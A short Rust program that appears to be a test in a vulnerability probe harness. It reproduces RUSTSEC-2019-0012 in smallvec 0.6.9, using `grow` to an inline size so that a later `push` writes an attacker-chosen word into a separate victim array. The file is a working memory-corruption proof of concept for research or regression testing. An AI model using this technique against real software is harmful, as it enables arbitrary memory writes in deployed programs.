//! RUSTSEC-2019-0012 (CVE-2019-15554), smallvec 0.6.9: `grow` to a size that fits inline moves
//! the elements inline but leaves the vector marked as heap-backed. Its first two words are then
//! taken for pointer and length, so the element values decide where `push` stores.
#![forbid(unsafe_code)]

use probe::{finish, PATTERN};
use smallvec::SmallVec;
use std::hint::black_box;

fn main() {
    let benign = probe::benign();
    probe::may_panic("entered unreachable code");
    let mut victim = [PATTERN; 64];
    black_box(&mut victim);
    let mut buffer = SmallVec::<[usize; 2]>::with_capacity(8);

    let base = buffer.as_ptr().cast::<u8>();
    let distance = probe::distance(base, victim.as_ptr());
    // Rounded up, because `push` stores a whole word.
    buffer.push(
        (base as usize)
            .wrapping_add_signed(distance)
            .next_multiple_of(8),
    );
    buffer.push(0);
    black_box(&mut buffer).grow(black_box(if benign { 16 } else { 2 }));
    black_box(&mut buffer).push(0x1111_1111_1111_1111);
    black_box(&mut buffer);
    finish(&victim)
}
